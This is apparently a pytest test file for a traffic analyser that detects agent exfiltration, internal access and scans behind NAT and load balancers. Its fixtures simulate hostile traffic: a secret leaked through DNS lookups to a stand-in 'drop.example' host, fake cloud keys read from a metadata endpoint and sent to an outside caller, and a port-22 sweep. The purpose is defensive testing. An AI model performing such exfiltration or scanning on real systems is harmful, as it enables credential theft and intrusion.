"""Connections that a capture shows before and after NAT, and callers behind a balancer."""

import struct

import pytest

import wire
from support import field
from traffic import AGENT, INSIDE, METADATA, OUTSIDE, SECRET, WIKI, Net
from wire import request, response

CALLER, BALANCER, NODE = "198.51.100.7", "10.0.9.9", "10.20.0.2"
KEYS = b'{"AccessKeyId": "ASIAQ2W3E4R5T6Y7U2I3", "SecretAccessKey": "nqvd9l4tPxBiEJotPvaQ9oRh44xoZJWcihDxGu33"}'


def translated(net, old, new):
    """Each packet of `old` again with `new` in its place: later towards the server, earlier from it."""
    packets = []
    for packet in net.packets:
        addresses = packet.ip[12:20].replace(wire.packed(old), wire.packed(new))
        copy = wire.Packet(packet.time, packet.ip[:12] + addresses + packet.ip[20:], packet.from_client)
        packets += [packet] if copy.ip == packet.ip else [packet, copy][:: 1 if packet.from_client else -1]
    net.packets = packets
    return net


@pytest.mark.parametrize("threads", [1, 4])
def test_a_masqueraded_leak_is_reported_once(threads, analyse):
    plain = analyse(Net().read().lookup(SECRET[39:63].hex() + ".drop.example").post(SECRET))
    net = translated(Net().read().lookup(SECRET[39:63].hex() + ".drop.example").post(SECRET), AGENT, NODE)
    result = analyse(net, "--threads", threads)
    assert result.rules == plain.rules and {f["source"]["ip"] for f in result.findings} == {AGENT}
    assert not result.closings and "2 flows" in result.stderr


def test_to_list_the_hosts_address_is_to_list_what_it_masquerades(analyse):
    net = translated(Net().read(agent="172.17.0.2").post(SECRET, agent="172.17.0.2"), "172.17.0.2", NODE)
    assert analyse(net).one("exfil-chain")["source"]["ip"] == "172.17.0.2"


def test_a_published_port_leads_to_the_agent_behind_it(analyse):
    net = Net()
    call = net.connect("192.0.2.10", agent=CALLER).send(request("GET", "/ask", "a.example"))
    net.read(KEYS, METADATA, 80)
    call.reply(response(KEYS)).close()
    assert analyse(translated(net, "192.0.2.10", AGENT)).one("exfil-chain")["destination"]["ip"] == CALLER


def test_a_twin_of_an_allowed_connection_hides_no_leak(analyse):
    net = translated(Net().read().talk(WIKI, 8080, request("POST", "/", "a", body=SECRET)), WIKI, OUTSIDE)
    assert analyse(net).one("exfil-chain")["destination"]["ip"] == OUTSIDE


def test_a_twin_that_says_more_than_the_first_is_judged_by_itself(analyse):
    net = Net()
    decoy, real = (wire.Tcp(net, AGENT, to, 8080, isn=7, client_port=40000) for to in (WIKI, INSIDE))
    real.ident = decoy.ident
    decoy.segment(True, wire.SYN)
    real.open().send(request("GET", "/admin", INSIDE)).reply(response()).close()
    assert analyse(net).one("internal-access")["egret"]["target"] == f"{INSIDE}:8080"


def test_a_scan_with_one_sequence_number_is_still_a_scan(analyse):
    net = Net()
    for n in range(30):
        probe = wire.Tcp(net, AGENT, f"10.0.8.{n}", 22, isn=0, client_port=20)
        probe.ident = 0
        probe.segment(True, wire.SYN)
    assert "internal-scan" in analyse(net).rules


def proxy_v2(address, extra=b""):
    body = wire.packed(address) * 2 + struct.pack("!HH", 4711, 80) + extra
    return b"\r\n\r\n\0\r\nQUIT\n\x21" + bytes([0x21 if ":" in address else 0x11]) + struct.pack("!H", len(body)) + body


@pytest.mark.parametrize("mss", [1448, 5])
@pytest.mark.parametrize(
    "peer, preamble, headers, target",
    [
        (BALANCER, b"", {"X-Forwarded-For": f"192.0.2.1, {CALLER}, 10.0.9.8"}, f"{CALLER}:0"),
        (BALANCER, b"", {"Forwarded": 'proto=https;For="[2001:db8::7]:4711", for=_hidden'}, "[2001:db8::7]:4711"),
        (BALANCER, f"PROXY TCP4 {CALLER} {AGENT} 4711 80\r\n".encode(), {}, f"{CALLER}:4711"),
        (BALANCER, proxy_v2(CALLER), {"X-Forwarded-For": "10.0.0.1"}, f"{CALLER}:4711"),
        (BALANCER, proxy_v2("2001:db8::7", b"\4\0\3abc"), {}, "[2001:db8::7]:4711"),
        (BALANCER, b"PROXY UNKNOWN\r\n", {"X-Forwarded-For": "10.0.0.1"}, None),
        (CALLER, proxy_v2("10.0.0.1"), {"X-Forwarded-For": "10.0.0.1"}, f"{CALLER}:50000"),
    ],
)
def test_the_caller_is_whom_an_internal_peer_names(peer, preamble, headers, target, mss, analyse):
    net = Net()
    call = net.connect(AGENT, agent=peer, client_port=50000, mss=mss)
    call.send(preamble + request("GET", "/ask", "a.example", headers))
    net.read(KEYS, METADATA, 80)
    call.reply(response(KEYS)).close()
    chains = [field(f, "egret.target") for f in analyse(net).findings if f["rule"]["id"] == "exfil-chain"]
    assert chains == ([target] if target else [])
